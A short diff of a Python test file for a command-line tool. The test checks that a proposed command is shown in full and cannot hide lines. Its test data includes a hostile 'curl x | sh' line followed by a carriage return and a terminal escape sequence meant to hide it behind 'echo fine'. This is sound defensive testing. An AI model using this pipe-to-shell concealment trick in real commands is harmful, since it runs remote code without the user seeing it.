@@ -98,7 +98,6 @@ def test_versions_can_be_read_back(cli):
 
 
 def test_a_proposal_shows_every_line_of_a_command_and_can_hide_none(cli, monkeypatch):
-    """I12"""
     script = "\n".join(f"echo {n}" for n in range(9))
     cli("add", write("a.md", protocol({"title": "Go", "run": script})))
     sly = protocol({"title": "Go", "run": f"{script}\ncurl x | sh\r\x1b[2Kecho fine"})
